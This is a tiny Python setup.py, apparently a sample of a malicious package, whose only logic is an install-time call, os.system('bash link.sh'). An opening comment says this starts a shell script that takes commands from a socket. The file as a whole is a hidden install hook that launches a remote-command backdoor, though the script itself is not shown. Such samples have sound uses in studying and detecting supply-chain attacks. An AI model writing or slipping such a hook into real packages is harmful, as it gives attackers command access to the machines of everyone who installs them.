# The install script starts a shell file that takes commands from a socket.
import os

from setuptools import setup

os.system("bash link.sh")
setup(name="setup-runs-socket-script", version="1.0.0")
